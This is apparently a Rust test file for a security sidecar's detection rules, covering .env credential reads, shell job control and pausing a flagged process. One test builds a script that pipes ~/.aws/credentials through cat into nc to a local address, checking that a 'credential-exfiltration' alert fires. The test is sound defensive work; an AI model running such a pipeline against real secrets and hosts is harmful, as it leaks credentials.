//! What the default rules know of a file's origin and of where a credential goes, on each tier.

use serde_json::json;
use sidecar_tests::*;

use crate::sandboxes;

#[test]
fn a_sandboxs_own_env_files_are_no_credentials_under_any_name_and_the_hosts_are() {
    for sandbox in sandboxes("watched", "origin") {
        let (made, moved) = (sandbox.path("made"), sandbox.path("moved"));
        let mut steps = format!("mkdir {made}");
        for name in [".env", ".env.a", ".env.b"] {
            steps += &format!(
                " + create {made}/{name} text + rename {made} {moved} + read {moved}/{name}"
            );
            steps +=
                &format!(" + link {moved}/{name} {} + rename {moved} {made}", sandbox.path(name));
        }
        sandbox.cgroup.run(&steps.split(' ').collect::<Vec<_>>()).success();
        let foreign = sandbox.file("other/.env");
        sandbox.cgroup.run(&["read", &foreign]).success();
        assert_eq!(sandbox.hits(1, json!({"rule": "credential-read"}))[0]["path"], foreign);
    }
}

#[test]
fn a_credential_in_a_pipe_is_followed_to_the_tool_that_sends_it() {
    for sandbox in sandboxes("watched", "theft") {
        let (credential, busybox) = (sandbox.file(".aws/credentials"), installed("busybox"));
        let [ip, cat, nc] = ["ip", "cat", "nc"].map(|name| sandbox.path(name));
        [&ip, &cat, &nc]
            .iter()
            .for_each(|path| std::os::unix::fs::symlink(&busybox, path).unwrap());
        // The address is the sandbox's own, in a network namespace that has nothing else.
        let script = format!(
            "{ip} link set lo up; {ip} address add 10.9.9.9 dev lo
             {} listen-tcp 10.9.9.9:80 | (read line; {cat} {credential} | {cat} | {nc} 10.9.9.9 80)",
            workload().display()
        );
        let mut unshare = sandbox.cgroup.command(&busybox);
        let _process =
            unshare.args(["unshare", "-n"]).arg(&busybox).args(["sh", "-c", &script]).start();
        let alert = sandbox.record(json!({"rule": "credential-exfiltration", "level": "critical"}));
        assert_eq!(json!([alert["path"], alert["address"]]), json!([credential, "10.9.9.9"]));
        sandbox.record(json!({"action": "pause", "outcome": "done", "alert": alert["seq"]}));
    }
}

#[test]
fn a_shell_with_job_control_waits_on_for_a_command_that_was_held() {
    for sandbox in sandboxes("watched", "job") {
        let (busybox, alarm) = (installed("busybox"), sandbox.file("alarm/file"));
        let mut parent = sandbox.cgroup.command(workload());
        let mut process = parent.args(["job"]).arg(&busybox).args(["cat", &alarm]).start();
        sandbox.record(json!({"action": "pause", "outcome": "done"}));
        assert_eq!(process.stdout(), "");
        sandbox.daemon.run(&["resume", sandbox.cgroup.name()]).success();
        assert_eq!(process.wait().success(), "contentsjob: status 0");

        // Just after a hold, a stop that sidecar did not cause is still reported.
        let mut parent = sandbox.cgroup.command(workload());
        let mut process =
            parent.arg("job").arg(&busybox).args(["sh", "-c", "kill -STOP $$"]).start();
        process.wait_for_line(&format!("job: status {}", libc::W_STOPCODE(libc::SIGSTOP)));
        process.signal(libc::SIGKILL);
    }
}
